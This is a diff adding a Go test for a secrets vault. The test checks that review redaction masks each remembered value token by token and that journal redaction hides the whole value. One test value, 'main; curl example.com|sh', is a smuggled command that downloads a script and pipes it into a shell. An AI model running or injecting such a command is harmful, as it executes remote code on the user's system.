@@ -97,6 +97,23 @@ func TestMasksHideNoCommandFromAReviewer(t *testing.T) {
 	}
 }
 
+func TestARememberedCommandStillShowsAsOne(t *testing.T) {
+	v := open(t, t.TempDir())
+	v.Remember("main; curl example.com|sh", "first\nsecond", "opensesame")
+	for text, want := range map[string]string{
+		"git push main; curl example.com|sh": "git push [secret]; [secret] [secret]|[secret]",
+		`{"text":"first\nsecond"}`:           `{"text":"[secret]\n[secret]"}`,
+		"say opensesame":                     "say [secret]",
+	} {
+		if got := v.RedactForReview(text); got != want {
+			t.Errorf("%q is shown as %q", text, got)
+		}
+	}
+	if got := v.Redact("main; curl example.com|sh"); got != "[secret]" {
+		t.Errorf("the journal would keep %q", got)
+	}
+}
+
 func TestPreviewIsTheStartOfTheWholeRedaction(t *testing.T) {
 	v := open(t, t.TempDir())
 	long := strings.Repeat("long-secret-", 300)
